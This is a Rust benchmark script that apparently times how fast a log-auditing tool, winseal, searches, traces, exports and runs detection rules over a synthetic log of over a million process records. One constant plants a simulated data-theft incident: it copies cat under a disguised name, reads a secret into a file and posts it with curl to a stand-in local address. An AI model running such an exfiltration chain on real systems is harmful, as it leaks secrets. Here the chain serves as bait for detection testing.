//! `cargo xtask bench reading`: how fast a log is searched, exported and traced, and in how much memory.

use std::fs;
use std::num::NonZeroUsize;
use std::path::Path;
use std::process::Command;

use anyhow::{Context, Result, ensure};
use serde_json::Value;

use crate::bench::jobs::{Job, Workshop};
use crate::bench::usage::time_and_peak;
use crate::bench::{Spread, account_for, sigma};
use crate::rig::Rig;
use crate::shell::{CommandExt, command, target_dir};

/// Each has over a million records.
const TURNS: u64 = 50;
const PROCESSES_A_TURN: u64 = 10_000;
const ROUNDS: usize = 3;
/// It happens once, in the middle of the log.
const INCIDENT: &str = "echo secret > source; cp /bin/cat rare; echo >> rare; ./rare source > loot; curl -s --noproxy '*' -d @loot 127.0.0.1:1 || :";
const SEARCHES: [&str; 5] = [
    "show --path loot",
    "show --exe rare",
    "show --remote 127.0.0.1:1",
    "show --session SESSION",
    "show --sha256 HASH",
];
const TRACES: [&str; 2] = ["trace --back 127.0.0.1:1", "trace --forward SOURCE"];
const OTHERS: [&str; 7] = [
    "detect --fail-on informational",
    "detect --rules rules.yml --fail-on informational",
    "stats --by exe,event",
    "sessions",
    "tree",
    "report --out report.html",
    "show --format json",
];
/// Of the last tenth of the log.
const FORMATS: [&str; 4] = ["text", "ecs", "csv", "parquet --out lake"];

/// With `words`, only the commands that have one of them, and a number gives the rounds.
/// The log is made once, and kept in the target folder.
pub fn run(words: &[&str]) -> Result<()> {
    let (numbers, words): (Vec<&str>, Vec<&str>) = words.iter().partition(|word| word.parse::<NonZeroUsize>().is_ok());
    let count = numbers.first().map_or(Ok(ROUNDS), |number| number.parse())?;
    let folder = target_dir().join("bench-log");
    if !folder.exists() {
        record(&folder)?;
    }
    fs::write(folder.join("rules.yml"), sigma::rules())?;
    fs::remove_dir_all(folder.join("index")).ok();
    let json = |line: &str| {
        anyhow::Ok(serde_json::from_str::<Value>(winseal(&folder, line).text()?.lines().next().unwrap_or_default())?)
    };
    let (verdict, exec) = (json("verify --json")?, json("show --format json --exe rare --event exec")?);
    let time =
        |end: &str| anyhow::Ok(verdict["hosts"][0][end].as_str().context("it has times")?.parse::<jiff::Timestamp>()?);
    let last_tenth = time("to")? - time("to")?.duration_since(time("from")?) / 10;
    let indexed = SEARCHES.iter().chain(&TRACES).map(|line| format!("{line} --index index"));
    let formats = FORMATS.iter().map(|format| format!("show --since TENTH --format {format}"));
    let lines =
        SEARCHES.iter().chain(&TRACES).chain(&OTHERS).map(|line| line.to_string()).chain(formats).chain(indexed);
    let lines = lines.filter(|line| words.is_empty() || words.iter().any(|word| line.contains(word)));
    let lines: Vec<String> = ["verify".to_owned()].into_iter().chain(lines).collect();
    let measure = |line: &str| {
        let line = line
            .replace("SESSION", &exec["session"].to_string())
            .replace("HASH", exec["exe_sha256"].as_str().unwrap_or_default())
            .replace("SOURCE", &format!("{}/source", exec["cwd"].as_str().unwrap_or_default()))
            .replace("TENTH", &last_tenth.to_string());
        time_and_peak(winseal(&folder, &line))
    };
    println!("{} records; median (lowest to highest) of {count} rounds", verdict["records"]);
    if lines.iter().any(|line| line.contains("--index")) {
        let (seconds, peak) = measure("show --path /absent --index index")?;
        let files = fs::read_dir(folder.join("index"))?.map(|file| Ok(file?.metadata()?.len())).sum::<Result<u64>>()?;
        println!("  the index is built in {seconds:.0} s and {peak:.0} MiB, and takes {} MB", files / 1_000_000);
    }
    let round = |_| lines.iter().map(|line| measure(line)).collect::<Result<Vec<_>>>();
    let rounds = (0..count).map(round).collect::<Result<Vec<_>>>()?;
    for (position, line) in lines.iter().enumerate() {
        let seconds = Spread::of(rounds.iter().map(|round| round[position].0));
        let ratio = Spread::of(rounds.iter().map(|round| round[position].0 / round[0].0));
        let peak = Spread::of(rounds.iter().map(|round| round[position].1)).high;
        println!("  {line:<50} s {seconds:<22} times verify {ratio:<20} peak MiB {peak:.0}");
    }
    Ok(())
}

/// The applications' jobs, and beside them a shell's commands that all differ. It has none of the loop.
fn record(folder: &Path) -> Result<()> {
    let (workshop, rig) = (Workshop::set_up()?, Rig::start()?);
    let agent = workshop.cgroup.record(&rig, &["--hash-exe"])?;
    let commands = |turn: u64| -> String {
        let line = |number: u64| match number % 4 {
            0 => format!("cat tree/{}/{}/{}.txt\n", number % 20, number % 500, number % 5000),
            _ => format!("/bin/true --job {turn}-{number}\n"),
        };
        (0..PROCESSES_A_TURN).map(line).collect()
    };
    for turn in 0..TURNS {
        let mut shell = workshop.shell(&commands(turn))?;
        Job::ALL[2..8].iter().try_for_each(|job| workshop.time(*job, job.usual_count()).map(drop))?;
        ensure!(shell.0.wait()?.success(), "a command failed");
        if turn == TURNS / 2 {
            ensure!(workshop.shell(INCIDENT)?.0.wait()?.success(), "a command failed");
        }
    }
    agent.stop()?;
    ensure!(account_for(&rig, 0)?.1 == 0, "events were lost; run it on an idle machine");
    let draft = folder.with_extension("draft");
    fs::create_dir_all(&draft)?;
    command("cp --recursive").args([rig.path("server"), rig.path("auditor.key"), draft.clone()]).run()?;
    Ok(fs::rename(draft, folder)?)
}

fn winseal(folder: &Path, line: &str) -> Command {
    let mut winseal = Command::new(target_dir().join("release/winseal"));
    winseal
        .args(line.split(' '))
        .args(["server", "--key", "auditor.key"])
        .current_dir(folder)
        .env("WINSEAL_LOG", "error");
    winseal
}
